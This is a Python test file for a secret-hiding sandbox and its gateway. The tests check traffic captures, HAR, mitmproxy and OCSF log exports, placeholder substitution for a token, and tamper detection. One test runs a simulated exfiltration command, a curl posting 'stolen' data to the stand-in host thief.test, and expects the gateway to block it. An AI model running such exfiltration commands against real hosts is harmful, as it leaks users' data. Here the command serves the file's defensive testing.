"""What a real run's log says of who did what, and other tools' readings of it."""

import gzip
import json
import stat

import jsonschema
import pytest
from mitmproxy.io import FlowReader
from ocsf_json_schema import OcsfJsonSchemaEmbedded, get_ocsf_schema

from keyless import Sandbox
from keyless_gateway.exports.ocsf import VERSION
from tests.support.api import replying
from tests.support.cli import json_lines, keyless
from tests.support.logs import add, add_many, new_run, tamper
from tests.support.pki import HOST, KEY

SOCKET = f"""
import os
from websockets.sync.client import connect
with connect("wss://{HOST}/socket", additional_headers={{"authorization": os.environ["TOKEN"]}}) as socket:
    socket.send("hello")
    socket.recv()
"""


def flows(tmp_path, *words, code=0):
    (path := tmp_path / "flows").write_bytes(keyless("log", "export", *words, text=False, code=code).stdout)
    with path.open("rb") as file:
        return list(FlowReader(file).stream())


def test_a_capture_has_the_sandboxs_side_and_no_real_value(api, policy, toolbox_image, isolated, tmp_path):
    api.routes["/leak"] = replying(gzip.compress(f"is {KEY}".encode()), content_encoding="gzip")
    api.routes["/large"] = replying(b"a" * 5_000_000)
    with Sandbox(policy, image=toolbox_image, environ={"TOKEN": KEY}, capture=True) as box:
        placeholder = box.exec("printenv TOKEN").stdout.strip()
        box.exec(f'curl --http1.1 -H "authorization: Bearer $TOKEN" -d sent https://{HOST}/echo')
        box.exec("curl https://open.example.test/leak https://open.example.test/large")
        box.exec("curl -d stolen -H 'content-type: a/b; charset=hex' https://thief.test")
        box.exec(["python", "-c", SOCKET])
    (capture,) = isolated.glob("state/runs/*.capture")
    for form in ("mitmproxy", "har"):
        echo, leak, large, stolen, socket = flows(tmp_path, "--format", form)
        assert (echo.request.headers["authorization"].encode(), echo.request.content) == (
            b"Bearer " + placeholder,
            b"sent",
        )
        assert (placeholder in echo.response.content, leak.response.content) == (True, b"is " + placeholder)
        assert (
            stolen.request.content,
            stolen.response.status_code,
            len(large.response.content) < 4_200_000,
        ) == (b"stolen", 403, True)
        assert KEY.encode() not in (tmp_path / "flows").read_bytes()
    *_, large, _, socket = flows(tmp_path, "--format", "mitmproxy")
    assert ("the response is cut" in large.comment, {each.content for each in socket.websocket.messages}) == (
        True,
        {b"hello", placeholder},
    )
    assert stat.S_IMODE(capture.stat().st_mode) == 0o600
    capture.write_bytes(capture.read_bytes().replace(b"/echo", b"/else"))
    echo, *_ = flows(tmp_path, "--format", "mitmproxy", code=1)
    assert ("TAMPERED" in echo.comment, echo.request.path, echo.request.content) == (True, "/echo", b"")
    keyless("log", "prune", "--keep", "0")
    assert not capture.exists()


@pytest.mark.parametrize("form", ["har", "mitmproxy"])
def test_flows_of_a_tampered_log_say_so(tmp_path, form):
    with new_run() as log:
        add_many(log, 3, hosts=3)
    tamper(log.path, "dropped")
    assert [flow.request.url for flow in flows(tmp_path, "--format", form, code=1)] == [
        "https://h0.test/0",
        "https://h2.test/2",
    ]
    assert (tmp_path / "flows").read_bytes().count(b"TAMPERED") >= 2


def test_ocsf_fits_its_published_schema():
    with new_run() as log:
        add_many(log, 2, hosts=2)
        add(
            log,
            "odd \x1b host",
            "secret_misdirected",
            method="BREW",
            path="/a?b=c",
            carried=["K"],
            rule="p:1",
            program="curl",
        )
        add(log, record="begin")
        for kind, host in (("dns", "a.test"), ("dns", "_\0"), ("tcp", "::1"), ("published", "localhost")):
            add(log, host, kind=kind, method=None, path=None, status=None, port=None if kind == "dns" else 22)
        log.note("exec", command="ls -l")
    tamper(log.path, "edited")
    schemas, events = (
        OcsfJsonSchemaEmbedded(get_ocsf_schema(version=VERSION)),
        json_lines("log", "export", "--format", "ocsf", code=1),
    )
    for event in events:
        name = schemas.lookup_class_name_from_uid(event["class_uid"])
        jsonschema.validate(event, schemas.get_class_schema(name, event["metadata"]["profiles"]))
    assert sorted(event["class_uid"] for event in events) == [
        1007,
        2004,
        4001,
        4001,
        4002,
        4002,
        4002,
        4002,
        4003,
        4003,
    ]
    assert "tampered" in json.dumps(events[-1]["finding_info"])
